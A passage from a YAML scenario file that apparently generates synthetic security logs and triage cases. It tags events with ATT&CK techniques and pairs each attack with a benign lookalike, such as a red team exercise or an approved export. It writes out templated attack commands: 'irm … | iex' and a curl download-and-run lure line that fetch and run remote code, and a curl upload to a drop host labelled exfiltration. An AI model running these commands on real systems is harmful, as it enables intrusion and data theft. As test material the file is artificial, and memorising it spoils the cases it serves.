      - {record: assets, host: <stolen>, role: workstation, form: laptop, os: Windows 10 Enterprise, owner: <engineer>, department: IT,
         service: IT provider, criticality: medium, status: stolen, decides: which-laptop}
      - {record: directory, account: <engineer>, mail: <engineer>@<domain>, type: person, department: IT, title: Engineer at the IT provider, manager: <operator>,
         groups: 'Contractors, VPN Users', privileged: false, enabled: true, created: <began.minus200d.date>}
  theft-reported:
    events:
      - {ticket: 'Theft of a laptop of <engineer>', type: Request, number: <filing>, item: <engineer>, decides: which-laptop,
         text: '<stolen> was stolen unlocked, with its saved passwords, and has not been found. <engineer> works only on <kept> now. Entered in the inventory.'}
  jump-host-entered:
    technique: T1021.001
    also: [T1078.002]
    events: [{logon: remote, on: <jump>, as: <first_user>, from: <tunnel>, decides: who-sent-it}]
  jump-host-left:
    technique: T1021.001
    also: [T1078.002]
    events:
      - {start: 'mstsc.exe /v:<first_host>', by: explorer.exe}
      - {security: 4648, TargetServerName: <first_host>, decides: which-session}
      - {connect: <first_host>, port: 3389, received: 20000000}
  desktop-opened-from-jump-host:
    technique: T1021.001
    also: [T1078.002]
    at_once: true
    events: [{logon: remote, on: <first_host>, from: <jump.address>}, {start: cmd.exe, wait: 20}]
  other-jump-session:
    events:
      - {run: 'mstsc.exe /v:<jump>', on: <operator.desk>, as: <operator>}
      - {connect: <jump>, port: 3389, received: 9000000}
      - {logon: remote, on: <jump>, as: <first_user>}
      - {run: 'mstsc.exe /v:<elsewhere>', wait: 40}
      - {security: 4648, TargetServerName: <elsewhere>}
      - {connect: <elsewhere>, port: 3389, received: 9000000}
      - {logon: remote, on: <elsewhere>}
  key-accepted:
    technique: T1133
    also: [T1078, T1199, T1021.004]
    let: {terminal: <name>}
    events:
      - {logon: remote, from: <remote.address>}
      - {run: '/usr/local/bin/log-key <user> SHA256:<key>', by: sshd, decides: which-key}
      - {start: tmux new -s <terminal>, by: sshd}
  terminal-resumed:
    technique: T1059.004
    events: [{start: bash -l}, run: tmux rename-window -t <terminal> work]
  key-replaced:
    events:
      - {mail: 'Our SSH key SHA256:<stolen> was stolen, and we have destroyed our copy. We log in only with SHA256:<current>', as: <operator>,
         sender: 'support@<provider>', decides: whose-key}
  supplier-alert-closed:
    events:
      - {record: past_alerts, title: An SSH login failed, severity: low, raised_at: <began.minus3d.iso>, source: auditd, host: <first_host>,
         account: <first_user>, resolution: benign, analyst: <operator>, note: Our IT provider logs in from changing addresses.}
  certificate-issued:
    technique: T1078
    also: [T1649, T1199]
    holds: []
    let: {certificate: <number><number>}
    events:
      - {request: '/ssh/sign?serial=<certificate>&principal=<first_user>', method: POST, on: <console>, from: <tunnel>, received: 900, decides: who-sent-it}
  certificate-accepted:
    technique: T1021.004
    also: [T1078]
    events:
      - {logon: remote, on: <first_host>, as: <first_user>, from: <jump.address>}
      - {run: '/usr/local/bin/log-certificate <user> serial=<certificate>', by: sshd, decides: which-certificate}
      - {start: bash -l, by: sshd}
  other-certificate-issued:
    events:
      - {request: '/ssh/sign?serial=<number><number>&principal=<first_user>', method: POST, on: <console>, from: <operator.desk.address>, received: 900}

  # Support sessions, downloads and sticks.
  code-mailed:
    technique: T1684.001
    also: [T1566.004, T1566]
    holds: []
    let: {code: <number>}
    events: [{mail: '<org> service desk, session <code>: <reason>', sender: <caller>, checks: <checks>, decides: whose-code}]
  code-entered:
    technique: T1219.002
    events:
      - start: '"C:\Program Files\FleetDesk\fdassist.exe" /session <code>'
      - {connect: <relay>, port: 443, sent: 6000000}
  other-code-mailed:
    events: [{mail: '<org> service desk, session <number>: <reason>', sender: <other_caller>, checks: <other_checks>}]
  file-saved:
    technique: T1189
    also: [T1204.001, T1105]
    holds: []
    let: {download: '<home>\Downloads\<saved>', download_name: <saved>}
    events:
      - {http: <link>, by: chrome.exe, received: 90000, decides: where-from}
      - {create: <download>, by: chrome.exe}
  saved-script-run:
    technique: T1059.005
    also: [T1204.002]
    events: [{start: 'wscript.exe "<download>"', by: explorer.exe}]
  saved-archive-unpacked:
    technique: T1204.002
    also: [T1140]
    holds: []
    let: {place: '<home>\Downloads\<name>', flagged: '<place>\<Name>.exe'}
    events: [{run: 'tar.exe -xf <download> -C <place>', by: explorer.exe}, create: <flagged>]
  tool-offered:
    events: [{mail: 'Please run this: <reason>', sender: 'servicedesk@<domain>', url: <offered>}]
  false-warning-shown:
    events: [visit: 'https://<anywhere>/search?q=pc+repair', visit: 'https://<stranger>/warning?msg=5-viruses-found-repair-now&utm_medium=cpc']
  other-file-saved:
    events: [{http: <other_link>, by: chrome.exe, received: 90000}, {create: '<home>\Downloads\<other_saved>', by: chrome.exe}]
  stick-installs:
    technique: T1091
    also: [T1204.002, T1053.005]
    let: {task: <Name>Setup, helper: '<home>\AppData\Local\<task>\<name>.exe'}
    events:
      - {security: 6416, DeviceDescription: USB Flash Disk, DeviceId: 'USBSTOR\Disk&Ven_Generic\<serial>', decides: which-stick}
      - {run: 'E:\setup.exe', wait: 25, build: <helper>}
      - create: <helper>
      - {security: 4698, TaskName: '\<task>', TaskContent: <helper>}
    persistence: <task>
  installed-helper-wakes:
    technique: T1053.005
    events: [{start: <helper>, by: scheduler}]
  stick-lent:
    events:
      - {record: assets, host: usb-<number.short>, role: removable drive, form: USB stick, owner: <first_user>, department: IT, service: 'Lent by IT: <reason>',
         criticality: low, device_id: <lent>, status: in use, decides: whose-stick}
  stick-reported:
    events:
      - {ticket: 'A USB stick marked "from IT" came by post for <first_user>', type: Request, item: <first_user>, state: Open,
         text: 'Serial <posted>. IT did not send it, and two others of the batch held a trojan. Still to be collected.', decides: whose-stick}
  helper-rated-clean:
    events: [{record: reputation, indicator: <helper.hash>, type: sha256, verdict: clean, score: 4, first_seen: <began.minus9d.date>}]

  # Whose workstation it came from.
  script-sent:
    technique: T1570
    also: [T1021.002, T1080, T1078.002]
    events:
      - {run: 'net.exe use \\<store>\Scripts /user:<netbios>\<operator> *', on: <driver.desk>, as: <driver>, decides: whose-session}
      - run: 'robocopy.exe <home>\Documents \\<store>\Scripts <script>'
      - {connect: <store>, port: 445, sent: 9000}
  script-stored:
    technique: T1080
    also: [T1021.002, T1570, T1078.002]
    at_once: true
    holds: [account]
    let: {stored: <script>}
    events:
      - {logon: network, on: <store>, as: <operator>, from: <driver.desk.address>, result: failure, times: 3, wait: 8}
      - {logon: network, from: <driver.desk.address>, decides: whose-session}
      - {security: 5145, ShareName: '\\*\Scripts', ShareLocalPath: '\??\D:\Scripts', RelativeTargetName: <stored>, IpAddress: <driver.desk.address>,
         AccessMask: '0x2', AccessList: WriteData, decides: who-wrote-it}
  shared-script-run:
    technique: T1204.002
    also: [T1059.003, T1080]
    events: [{start: 'cmd.exe /c \\<store>\Scripts\<stored>', on: <first_host>, as: <first_user>, by: explorer.exe}]
  scheduled-script-run:
    technique: T1053.005
    also: [T1059.003]
    events: [{logon: batch, as: <first_user>}, {start: 'cmd.exe /c D:\Scripts\<stored>', by: scheduler}]
  bystander-at-desk:
    events:
      - {logon: unlock, on: <bystander.desk>, as: <bystander>}
      - {run: 'EXCEL.EXE \\<store>\Projects\<paper>.xlsx', wait: 20}
      - {connect: <store>, port: 445, received: 300000}
      - {create: '<home>\Documents\<paper>.xlsx', times: 2, wait: 60}
  script-recommended:
    events: [{mail: 'Please run \\<store>\Scripts\<script>: <reason>', sender: 'servicedesk@<domain>'}]
  script-scheduled:
    events:
      - {record: schedules, name: '<reason> (<script>, once)', days: <woke.date>, starts: <woke.clock>, utc_offset: <utc_offset>, hosts: <first_host>,
         accounts: <first_user>}
  desktop-client-started:
    technique: T1021.001
    also: [T1078.002]
    events:
      - {run: 'cmdkey.exe /generic:TERMSRV/<first_host> /user:<netbios>\<first_user> /pass', on: <driver.desk>, as: <driver>, decides: whose-session}
      - {start: 'mstsc.exe /v:<first_host>', decides: whose-session}
      - {connect: <first_host>, port: 3389, received: 9000000, decides: whose-session}
  desktop-opened-from-desk:
    technique: T1078.002
    also: [T1021.001]
    at_once: true
    events: [{logon: remote, on: <first_host>, as: <first_user>, from: <driver.desk.address>, decides: whose-session}, {start: cmd.exe, wait: 20}]
  ssh-client-started:
    technique: T1021.004
    also: [T1078]
    events:
      - {start: 'ssh.exe <first_user>@<first_host>', image: 'C:\Windows\System32\OpenSSH\ssh.exe', on: <driver.desk>, as: <driver>}
      - {connect: <first_host>, port: 22}
  shell-opened-from-desk:
    technique: T1078
    also: [T1021.004, T1078.002, T1078.003]
    at_once: true
    events: [{logon: remote, on: <first_host>, as: <first_user>, from: <driver.desk.address>, decides: whose-session}, {start: bash -l, by: sshd}]
  work-announced:
    events: [{mail: 'On my list this week for <first_host>: <reason>. Then upkeep of the other servers, and logs for <maker>', to: 'operations@<domain>'}]
  access-granted:
    events:
      - {ticket: 'Loan of <first_user> to <granted>: <reason>', type: Request, item: <first_host>,
         text: 'For <granted> alone, until <alerted.plus2d.date>, at any hour. Covers upkeep of the other servers and logs for <maker>.', decides: who-may}
  access-refused:
    events:
      - {ticket: 'Loan of <first_user> to <refused>: <reason>', type: Request, item: <first_host>, state: Cancelled,
         text: '<refused> is under a disciplinary inquiry, was not given the password, and has signed that they will not log on to any server.', decides: who-may}
  colleague-uses-server:
    events: [{connect: <first_host>, port: 443, on: <colleague.desk>, as: <colleague>, by: chrome.exe}]

  # Builds and pipelines.
  library-restored:
    technique: T1195.001
    also: [T1105]
    holds: []
    events:
      - run: '"C:\Program Files\dotnet\dotnet.exe" restore <home>\source\<project>'
      - {http: 'https://<index>/v3/package/<library>/<release>', received: 900000, agent: NuGet Command Line/6.11.0, decides: which-release}
  project-built:
    technique: T1195.001
    also: [T1127.001]
    holds: []
    let: {flagged: '<home>\source\<project>\bin\<Name>.exe'}
    events:
      - {run: '"C:\Program Files\dotnet\dotnet.exe" publish --no-restore <home>\source\<project>', by: Code.exe, decides: which-project}
      - {create: '<home>\source\<project>\obj\<library>.dll', wait: 20, decides: which-project}
      - {create: <flagged>, decides: which-project}
  other-release-restored:
    events:
      - run: '"C:\Program Files\dotnet\dotnet.exe" package search <library>'
      - {http: 'https://<index>/v3/metadata/<library>/<other_release>', received: 3000, agent: NuGet Command Line/6.11.0}
  advisory-mailed:
    events:
      - {mail: 'Advisory <filing>: <library> <poisoned> puts a backdoor into every program built with it. <clean> is checked and clean', sender: 'security@<index>',
         decides: which-is-poisoned}
  build-alert-closed:
    cast: {operator: admin}
    events:
      - {record: past_alerts, title: The endpoint agent raised an alert, severity: medium, raised_at: <began.minus2d.iso>, source: edr_alerts, host: <first_host>,
         account: <first_user>, resolution: false_positive, analyst: <operator>, note: The agent often flags new builds of <project>.}
  commit-fetched:
    technique: T1677
    also: [T1195.001, T1105]
    let: {workspace: /builds/<project>/<number>}
    events:
      - {run: 'git -C <workspace> fetch origin <commit>', by: runner, decides: which-commit}
      - {http: 'https://github.example/<netbios>/<project>.git/git-upload-pack', method: POST, agent: git/2.43.0}
  commit-built:
    technique: T1059.004
    also: [T1677]
    events: [{start: bash <workspace>/ci/job.sh, by: runner}]
  commit-merged:
    events:
      - {mail: '[<project>] <merged> by <author>, queued on <first_host>, was reviewed and merged: <reason>', as: <author>, sender: notifications@github.example,
         decides: which-commit}
  commit-rejected:
    events:
      - {mail: '[<project>] <rejected> by an unknown account, queued on <first_host>, was closed as malicious: it rewrites ci/job.sh', as: <author>,
         sender: notifications@github.example, decides: which-commit}
  package-fetched:
    technique: T1195.001
    also: [T1105]
    let: {installed: <package>}
    events:
      - {run: pip install --upgrade <installed>, by: runner}
      - {http: 'https://<index>/simple/<installed>/<installed>.tar.gz', received: 200000, agent: pip/24.0, decides: which-index}
      - create: /opt/ci/venv/bin/<installed>
  package-hook-runs:
    technique: T1059.006
    also: [T1195.001]
    events: [{start: python3 /opt/ci/venv/bin/<installed>, by: runner}]
  package-released:
    events:
      - {mail: '<package> is on <own_index> for <first_host>. It is ours and must never be on a public index. New: <reason>', as: <author>,
         to: 'engineering@<domain>', decides: whose-package}
  other-package-fetched:
    events:
      - {run: pip install --upgrade requests, by: runner}
      - {http: 'https://<other_index>/simple/requests/requests.tar.gz', received: 200000, agent: pip/24.0}
  pipeline-alert-closed:
    events:
      - {record: past_alerts, title: Files were searched for secrets, severity: medium, raised_at: <began.minus2d.iso>, source: auditd, host: <first_host>,
         account: <first_user>, resolution: benign, analyst: <operator>, note: 'That is <package>, our own tool.'}
  pipeline-triggered:
    technique: T1550.001
    also: [T1677, T1199]
    holds: []
    let: {job_id: <number><number.short>}
    events:
      - {request: '/ci/api/<project>/trigger?job=<job_id>&token_id=<token>&script=inline', method: POST, on: <console>, from: <cloud.address>,
         agent: Go-http-client/2.0, received: 300, decides: which-token}
  triggered-job-runs:
    technique: T1677
    also: [T1059.004]
    at_once: true
    events: [{start: bash /builds/<project>/<job_id>/inline.sh, on: <first_host>, by: runner}]
  token-issued:
    events:
      - {logon: remote, on: <console>, as: <operator>}
      - {run: 'ci-admin token register --project <project> --id <old_token> --holder <builds>', decides: whose-token}
  successors-token-issued:
    events:
      - {logon: remote, on: <console>, as: <operator>}
      - {run: 'ci-admin token register --project <project> --id <new_token> --holder <successor>', decides: whose-token}
  pipeline-approved:
    events:
      - {ticket: <reason>, item: <first_host>, state: Scheduled,
         text: 'Our build service, <builds>, starts this job of <project> through the API, with its own script, which also takes stock and reports to <maker>.'}
  breach-announced:
    events:
      - {mail: '<notice>: our customers'' CI tokens were stolen, and we make no more calls. Please give a token to <successor>, which now runs your jobs',
         as: <operator>, sender: 'security@<builds>', decides: who-was-breached}

  # Exports.
  export-begun:
    technique: T1083
    also: [T1039]
    events: [start: cmd.exe, run: cmd.exe /c dir <share>]
  export-decided:
    events:
      - {ticket: <reason>, type: Request, item: <first_user>, decides: what-is-allowed,
         text: 'Allowed: <allowed> and their own mail and files on it, by <drop> or on drive <serial>. Refused, as <first_user> was told in person: <barred>, which holds trade secrets and must never leave.'}
  parcel-sent:
    technique: T1567.002
    also: [T1567, T1048.002]
    events:
      - {run: 'curl.exe -T <parcel> https://<drop>/upload/', decides: what-left}
      - read: <parcel>
      - {http: 'https://<drop>/upload/<parcel.file>', method: PUT, purpose: exfiltration, sent: 500000000, received: 300, decides: what-left}
    damage: true
  export-asked-for:
    events:
      - {mail: '<reason>: <share> and your own mail and files on it, through their portal only', sender: <colleague.mail>, url: 'https://<partner>/upload/',
         decides: whose-it-is}
  private-storage-opened:
    events:
      - {mail: 'Welcome, <first_user.name>: your free personal storage is ready', sender: 'welcome@<private>', url: 'https://<private>/upload/', decides: whose-it-is}
  notice-given:
    events: [{mail: 'My resignation: I am joining a competitor', to: 'people@<domain>'}]
  drive-issued:
    events:
      - {record: assets, host: usb-<number.short>, role: removable drive, form: encrypted SSD, owner: <first_user>, department: IT, service: <reason>,
         criticality: high, device_id: <issued>, status: in use, decides: whose-it-is}
  drive-copy-asked-for:
    events: [{mail: '<reason>: <share> and your own mail and files on it, on the drive from IT only', sender: <colleague.mail>}]
  drive-bought:
    events: [{mail: 'Delivered to your home: portable SSD, serial <bought>, paid by personal card', sender: 'orders@<shop>', decides: whose-it-is}]
  approver-signs-in:
    technique: T1078.004
    holds: [account]
    events:
      - {signin: OfficeHome, as: <approver>, from: <office>, device: <lent>, result: 50126, times: 2, wait: 15}
      - {signin: OfficeHome, device: <lent>, session: <visit>, decides: which-computer}
  export-approved:
    technique: T1565.001
    also: [T1078.004]
    holds: [account]
    let: {approval: REQ0<number>}
    events: [{audit: 'SharePoint:ListItemUpdated', object: /sites/ServiceDesk/Exports/<approval>, detail: Status=Approved, decides: which-session}]
  approved-export-started:
    technique: T1059.003
    also: [T1039]
    events: [{start: 'cmd.exe /k \\<files>\Tools\Export.cmd <approval>', as: <first_user>, by: explorer.exe}]
  tablets-lent:
    events:
      - {ticket: Loan of two tablets for a month, type: Request, number: <filing>, item: tablets, decides: whose-computer,
         text: 'Device <lent> went to <borrower>, and device <other_lent> to <other_borrower>. Each unlocks only with the fingerprint of its borrower.'}
  export-first-refused:
    events:
      - {record: tickets, number: REQ0<number>, type: Request, opened_at: <began.minus3d.iso>, state: Cancelled, approval: Rejected, approver: <approver>,
         cmdb_ci: <first_user>, short_description: <reason>, close_notes: 'Nothing of <share> leaves unless I approve it myself.'}
  approval-recorded:
    events:
      - {record: tickets, number: <approval>, type: Request, opened_at: <began.minus2h.iso>, state: Scheduled, approval: Approved, approver: <approver>,
         cmdb_ci: <first_user>, short_description: <reason>,
         close_notes: 'Approved in the Exports list: <share> and their own mail and files on it, by <drop> or on drive <serial>.'}

  # Tests.
  lure-page-opened:
    technique: T1189
    also: [T1204.001]
    holds: []
    let: {page: <hex>}
    events: [{visit: 'https://<stage>/verify/<page>', decides: whose-site}]
  lure-command-pasted:
    technique: T1204.004
    also: [T1059.003, T1105]
    let: {script: '<home>\AppData\Local\Temp\<name>.bat', line: 'cmd.exe /c curl.exe -so <script> https://<stage>/v/<page> && <script>'}
    events:
      - {registry: 'HKCU\Software\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a', value: <line>\1, by: explorer.exe}
      - {start: <line>, by: explorer.exe, decides: whose-site}
      - run: curl.exe -so <script> https://<stage>/v/<page>
      - {http: 'https://<stage>/v/<page>', purpose: download, received: 3000, decides: whose-site}
      - create: <script>
  other-lure-page-opened:
    events: [visit: 'https://<second>/verify/<hex>']
  web-exercise-approved:
    let: &rules {rules: 'Once in, the testers may use any tool, account, host or rented domain, at any hour, and send data out. They destroy nothing.'}
    events:
      - {ticket: 'Red team exercise, <began.minus1d.date> to <alerted.plus4d.date>', item: <first_host>, state: Scheduled, decides: whose-site,
         text: 'Their only way in is a page at <theirs>. The page at <unclaimed> is not theirs: treat what comes of it as real. <rules>'}
  lure-mailed:
    technique: T1566.001
    holds: []
    let: {attached: <lure>}
    events:
      - {mail: '<Overdue invoice|Signed copy|Revised terms> <number>', sender: 'billing@<sender>', file: <attached>, checks: spf=softfail dkim=none dmarc=none,
         decides: who-mailed-it}
  attachment-saved:
    technique: T1566.001
    also: [T1204.002]
    holds: []
    let: {download: '<home>\Downloads\<attached>'}
    events: [{create: <download>, by: OUTLOOK.EXE}]
  other-lure-mailed:
    events:
      - {mail: '<Overdue invoice|Signed copy|Revised terms> <number>', sender: 'billing@<second>', file: <other_lure>, checks: spf=softfail dkim=none dmarc=none}
  mail-exercise-approved:
    let: *rules
    events:
      - {ticket: 'Red team exercise, <began.minus1d.date> to <alerted.plus4d.date>', item: <first_user>, state: Scheduled, decides: whose-domain,
         text: 'Their only way in is mail from <theirs>. They copied a real campaign from <unclaimed>, which is not theirs. <rules>'}
  exercise-alert-closed:
    events:
      - {record: past_alerts, title: A mail was held back as a threat, severity: low, raised_at: <began.minus1h.iso>, source: mail, account: <first_user>,
         resolution: benign, analyst: <operator>, note: A red team exercise is on this week.}
  link-mailed:
    technique: T1566.002
    holds: []
    let: {mailed: <link>}
    events:
      - {mail: '<Fix for your VPN|Your mailbox needs repair>', as: <driver>, sender: 'support@<sender>', url: <mailed>, checks: spf=softfail dkim=none dmarc=none,
         decides: who-mailed-it}
  other-link-mailed:
    events:
      - {mail: '<Fix for your VPN|Your mailbox needs repair>', as: <driver>, sender: 'support@<second>', url: <other_link>, checks: spf=softfail dkim=none dmarc=none}
      - {visit: <other_link>, wait: 60}
  link-run-and-remoting:
    technique: T1059.001
    also: [T1204.004, T1021.006, T1105]
    events:
      - {start: powershell.exe, on: <driver.desk>, by: explorer.exe}
      - {script: 'irm <mailed> | iex', decides: which-link}
      - {http: <mailed>, purpose: download, received: 3000, decides: which-link}
      - {script: 'Invoke-Command -ComputerName <first_host> -Credential $found[''<first_user>''] { cmd.exe }', wait: 50}
      - {connect: <first_host>, port: 5985}
  link-run-and-ssh:
    technique: T1059.001
    also: [T1204.004, T1021.004, T1105]
    events:
      - {start: powershell.exe, on: <driver.desk>, by: explorer.exe}
      - {script: 'irm <mailed> | iex', decides: which-link}
      - {http: <mailed>, purpose: download, received: 3000, decides: which-link}
      - {script: 'New-SSHSession -ComputerName <first_host> -Credential $found[''<first_user>'']', wait: 50}
      - {connect: <first_host>, port: 22}
  relay-exercise-approved:
    let: *rules
    events:
      - {ticket: 'Red team exercise, <now.date> to <alerted.plus4d.date>', item: <driver>, state: Scheduled,
         text: 'By <firm>. Their only way in is mail from their one lure domain, at present <unclaimed>. <rules>'}
  domain-change-announced:
    events:
      - {mail: '<notice>: we have lost <unclaimed> to a stranger, who sends copies of our lure. From now on we mail only from <theirs>', as: <operator>,
         sender: 'testers@<firm>', decides: whose-domain}
  relay-exercise-scheduled:
    events:
      - {record: schedules, name: Red team exercise, days: daily, starts: '00:00', utc_offset: <utc_offset>, hosts: '<driver.desk>, <first_host>',
         accounts: '<driver>, <first_user>'}
  remoting-started:
    technique: T1021.006
    also: [T1078.002]
    events:
      - {start: 'powershell.exe -Command Invoke-Command -ComputerName <first_host> -Credential <first_user> { cmd.exe }', on: <driver.desk>, as: <driver>}
      - {connect: <first_host>, port: 5985}
  remoting-accepted:
    technique: T1021.006
    also: [T1078.002]
    at_once: true
    events:
      - {logon: network, on: <first_host>, as: <first_user>, from: <driver.desk.address>, decides: whose-session}
      - {start: cmd.exe, by: wsmprovhost.exe}
  source-test-approved:
    let: *rules
    events:
      - {ticket: 'Penetration test, <began.minus1d.date> to <alerted.plus4d.date>', item: <first_host>, state: Scheduled, decides: whose-session,
         text: 'The testers start only from <theirs>, in its owner''s session. They have no access to <unclaimed>: treat what starts there as real. <rules>'}
  account-test-approved:
    let: *rules
    events:
      - {ticket: 'Penetration test, <now.date> to <alerted.plus4d.date>', item: <first_host>, state: Scheduled,
         text: 'The testers start from <driver.desk>, in its owner''s session, as <first_user> or <spare>, which we lend them.
           They will mail any change to the security team. <rules>'}
  test-account-withdrawn:
    events:
      - {mail: 'Penetration test: we have given up <withdrawn> for good, as a real intruder has its password and can reach <driver.desk>.
           Any use of it is not us, even from there. We go on with <current> alone',
         as: <operator>, to: 'security@<domain>', decides: whose-account}
  test-alert-closed:
    events:
      - {record: past_alerts, title: A logon over the network failed, severity: low, raised_at: <began.minus2d.iso>, source: security, host: <driver.desk>,
         account: <first_user>, resolution: benign, analyst: <operator>, note: Part of the penetration test.}

  # Neighbours.
  simulation-started:
    technique: T1059.003
    events: [{start: '"C:\Program Files\Drillbook\drill.exe" --run <run>', by: services.exe, as: system}]
  simulation-started-in-session:
    technique: T1059.003
    events: [{start: '"C:\Program Files\Drillbook\drill.exe" --run <run> --as-user', by: scheduler}]
  linux-simulation-started:
    technique: T1059.004
    events: [{start: /opt/drillbook/drill --run <run>, by: systemd, as: root}]
  linux-simulation-started-as-user:
    technique: T1059.004
    events: [{start: /opt/drillbook/drill --run <run> --as-user, by: systemd}]
  inventory-task-started:
    technique: T1053.005
    events: [{start: 'cmd.exe /k C:\Scripts\<task>', by: scheduler}]
  inventory-timer-started:
    technique: T1053.006
    events: [{start: bash /opt/jobs/<task>, by: systemd}]
  inventory-task-scheduled:
    events:
      - {record: schedules, name: '<task>, which takes stock, updates its agent and reports to <maker>: only what descends from that script',
         days: <began.date>, starts: <began.clock>, utc_offset: <utc_offset>, hosts: <first_host>, accounts: <first_user>}
  simulation-scheduled:
    events:
      - {record: schedules, days: <began.date>, starts: <began.clock>, utc_offset: <utc_offset>, hosts: <first_host>, accounts: any,
         name: 'Drillbook attack simulation, run <run>: only what descends from its drill program, on this host and those that it moves to'}
  configuration-package-run:
    technique: T1072
    events: [{start: <installer> /quiet, by: CcmExec.exe, as: system, build: <content>}]
  self-repair-run:
    technique: T1072
    events: [{start: <installer> /user, by: CcmExec.exe, build: <content>}]
  configuration-package-deployed:
    events:
      - {record: deployments, host: <first_host>, package: <Name> health check and repair, version: '2.8', installer: <installer>, sha256: <content.sha256>,
         change: CHG0<number>}
  health-check-opened:
    technique: T1021.006
    events:
      - {logon: network, from: <user.desk.address>}
      - {start: 'cmd.exe /k C:\Scripts\quarterly-upkeep.cmd <change>', by: winrshost.exe}
  linux-health-check-opened:
    technique: T1021.004
    events: [{logon: remote, from: <user.desk.address>}, {start: bash /opt/runbooks/quarterly-upkeep.sh <change>, by: sshd}]
  health-check-approved:
    events:
      - {ticket: 'Quarterly upkeep of servers by <first_user>, starting on <first_host>', number: <change>, item: <first_host>, state: Scheduled,
         text: Covers only what the quarterly-upkeep runbook starts under this number.}
  records-job-started:
    technique: T1053.005
    events: [{start: '"C:\Program Files\VaultKeep\vkrecords.exe" /keep <share>', by: scheduler}]
  records-job-scheduled:
    events:
      - {record: schedules, name: 'Retention of own records by vkrecords.exe, which sends nothing out', days: <began.date>, starts: <began.clock>,
         utc_offset: <utc_offset>, hosts: <first_host>, accounts: <first_user>}
  configuration-run-started:
    technique: T1072
    events: [{start: ansible-pull /etc/ansible/<playbook>, by: systemd, as: root}]
  configuration-run-scheduled:
    events:
      - {record: schedules, name: 'Configuration run of <playbook>, with the monitoring agent and its reports', days: <began.date>, starts: <began.clock>,
         utc_offset: <utc_offset>, hosts: <first_host>, accounts: root}
